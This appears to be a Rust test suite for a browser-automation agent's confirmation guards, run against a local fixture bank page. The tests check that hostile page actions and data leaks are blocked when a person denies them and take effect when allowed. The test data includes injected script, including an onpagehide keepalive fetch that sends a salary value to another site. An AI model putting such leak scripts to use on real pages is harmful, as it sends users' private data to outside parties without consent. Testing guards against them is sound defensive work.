//! An agent that obeys every hostile instruction, with every tool that could carry it out.

use std::net::TcpListener;
use std::sync::{Arc, Mutex};

use serde_json::{Value, json};
use tungstenite::handshake::server::Request;

use super::Guarded;
use crate::harness::{Route, eventually};

const WRITES: [&str; 8] = ["send", "delete", "pay", "address", "subscribe", "popup", "frame", "worker"];
const ODD_WRITES: [&str; 3] = ["service", "message", "workersocket"];
const LEAKS: [&str; 5] = ["link", "window", "redirect", "fetch", "socket"];

/// The app of `fixtures/guards`, at which the agent has been allowed.
struct Bank {
    agent: Guarded,
    url: String,
    /// The addresses and messages that its WebSocket server has got.
    heard: Arc<Mutex<Vec<String>>>,
    /// Firefox runs no service worker under a guard, and lets no worker open a socket.
    harms: Vec<&'static str>,
}

impl Bank {
    fn open(engine: &str) -> Self {
        let (listener, heard) =
            (TcpListener::bind("127.0.0.1:0").unwrap(), Arc::<Mutex<Vec<String>>>::default());
        let agent = Guarded::start(engine, &["--confirm", "writes,sites"]);
        let url = format!("{}?{}", agent.site.fixture("guards/bank"), listener.local_addr().unwrap().port());
        let log = heard.clone();
        std::thread::spawn(move || {
            for (stream, log) in listener.incoming().flatten().zip(std::iter::repeat(log)) {
                std::thread::spawn(move || {
                    let note = |request: &Request, response| {
                        log.lock().unwrap().push(request.uri().to_string());
                        Ok(response)
                    };
                    let Ok(mut socket) = tungstenite::accept_hdr(stream, note) else { return };
                    while let Ok(message) = socket.read() {
                        log.lock().unwrap().push(message.to_string());
                    }
                });
            }
        });
        let away = format!("{}/harm/redirect", agent.site.away);
        agent.site.route("/jump", Route::body("").status(302).header("location", &away));
        let harms = WRITES.into_iter().chain(ODD_WRITES).chain(LEAKS).collect();
        let bank = Self { agent, url, heard, harms };
        bank.load("send");
        bank.agent.person_says("Deny");
        bank.agent.questions();
        bank
    }

    /// It may fail for what the last script has set off, since `evaluate` does not wait for that.
    fn aim(&self, harm: &str) {
        self.agent.call("goto", json!({"url": format!("{}#{harm}", self.url)})).has(&format!("#{harm}"));
    }

    fn load(&self, harm: &str) {
        let sockets = || self.heard.lock().unwrap().iter().filter(|address| *address == "/").count();
        let before = sockets();
        self.agent.call("open_tab", json!({"url": format!("{}#{harm}", self.url)})).succeeded();
        eventually("the page's socket", || (sockets() > before).then_some(()));
    }

    fn harms_done(&self) -> Vec<String> {
        let heard = self.heard.lock().unwrap().clone();
        self.agent
            .got("/harm/")
            .into_iter()
            .chain(heard.into_iter().filter(|one| one.contains("/harm/")))
            .collect()
    }
}

fn cannot_be_done(engine: &str, harm: &str) -> bool {
    engine == "firefox" && ["service", "workersocket"].contains(&harm)
}

fn none_takes_effect_when_the_person_denies(engine: &str) {
    let bank = Bank::open(engine);
    let (agent, folder) = (&bank.agent, bank.agent.folder.path());
    let step = |tool, args| json!({"tool": tool, "args": args});
    let flow = json!({"format": 1, "steps": [{"tool": "click", "target": {"role": "button", "name": "Go"}}]});
    std::fs::write(folder.join("go.json"), flow.to_string()).unwrap();
    let attempts = [
        ("click", json!({"name": "Go"})),
        ("extract", json!({"all": true, "next": "Go"})),
        ("flow", json!({"action": "run", "path": "go.json"})),
        ("hover", json!({"name": "Near"})),
        ("drag", json!({"name": "Card", "to_name": "Bin"})),
        (
            "batch",
            json!({"steps": [step("click", json!({"name": "Ask"})), step("dialog", json!({"accept": true}))]}),
        ),
        ("select", json!({"name": "Plan", "values": ["New"]})),
        ("upload", json!({"name": "Scan", "paths": ["go.json"]})),
        ("type", json!({"name": "Note", "text": "x", "submit": true})),
        ("press", json!({"key": "F2"})),
        ("evaluate", json!({"expression": "void harm()"})),
    ];
    // A hover gives a page nothing to carry, so what it then reads from another site is its own affair.
    for (tool, arguments) in attempts {
        let is_harm = |harm: &&&str| tool != "hover" || !["fetch", "socket"].contains(harm);
        for harm in bank.harms.iter().filter(is_harm) {
            bank.aim(harm);
            if tool == "hover" {
                agent.call("hover", json!({"name": "Go"}));
            }
            let reply = agent.call(tool, arguments.clone());
            assert_eq!(bank.harms_done(), [""; 0], "{tool} {harm}: {}", reply.text);
        }
        assert!(!agent.questions().is_empty(), "{tool} set off no harm");
    }

    let (away, jump) =
        (format!("{}/harm/open?salary=61000", agent.site.away), format!("{}/jump", agent.site.home));
    for url in [&away, &jump] {
        for (tool, more) in [
            ("goto", json!({})),
            ("open_tab", json!({})),
            ("markdown", json!({})),
            ("markdown", json!({"crawl": 2, "signed_in": true})),
            ("extract", json!({})),
            ("links", json!({})),
            ("screenshot", json!({})),
            ("audit", json!({})),
        ] {
            let mut arguments: Value = more;
            // A signed-in crawl follows no redirect to another site, and so has nothing to ask.
            let questions = usize::from(*url != jump || arguments["crawl"].is_null());
            arguments["url"] = url.as_str().into();
            let said = agent.call(tool, arguments).failed().text;
            assert_eq!(agent.questions().len(), questions, "{tool} {url}: {said}");
        }
    }
    let image = format!(
        "<img src='{away}'><script>fetch('{}/harm/own', {{method: 'POST'}})</script>",
        agent.site.home
    );
    agent.call("goto", json!({"url": format!("data:text/html,{image}")}));
    bank.aim("send");
    // `evaluate` would call a function that the script ends in.
    let on_leaving = format!(
        "for (const url of [{}, '/harm/left']) onpagehide = (earlier => () => {{ earlier?.();
          fetch(url, {{keepalive: true, mode: 'no-cors', method: url[0] == '/' ? 'POST' : 'GET'}}) }})(onpagehide); null",
        json!(away)
    );
    // A call fails if an earlier page's last write comes in time to be taken for its own.
    let set_handler = || {
        eventually("the handler", || {
            agent.call("evaluate", json!({"expression": on_leaving})).ok.then_some(())
        })
    };
    set_handler();
    agent.call("goto", json!({"url": agent.site.page("/", "<p>Next")}));
    set_handler();
    agent.call("close_tab", json!({})).succeeded();
    agent.call("route", json!({"action": "fulfill", "pattern": "/forged", "body": image})).succeeded();
    agent.call("goto", json!({"url": format!("{}/forged", agent.site.home)})).has("not sent");
    agent.client.finish();
    assert_eq!(bank.harms_done(), [""; 0]);
}

/// Without this, a harm that is broken would pass for one that is held.
fn each_takes_effect_when_the_person_allows(engine: &str) {
    let bank = Bank::open(engine);
    bank.agent.person_says("Allow");
    for harm in bank.harms.iter().filter(|harm| !cannot_be_done(engine, harm)) {
        // A site that has been allowed stays so.
        if ["window", "redirect", "socket"].contains(harm) {
            bank.agent.call("close_session", json!({}));
        }
        bank.load(harm);
        bank.agent.questions();
        bank.agent.click("Go").succeeded();
        let is_done = || bank.harms_done().iter().any(|done| done.contains(&format!("/harm/{harm}")));
        // The question for one that comes after the click has ended is put by the next call.
        eventually(harm, || (bank.agent.call("snapshot", json!({})).ok && is_done()).then_some(()));
        assert_eq!(bank.agent.questions().len(), 1, "{harm}");
        bank.agent.call("close_tab", json!({}));
    }
}

on_guarded_engines!(none_takes_effect_when_the_person_denies, each_takes_effect_when_the_person_allows);
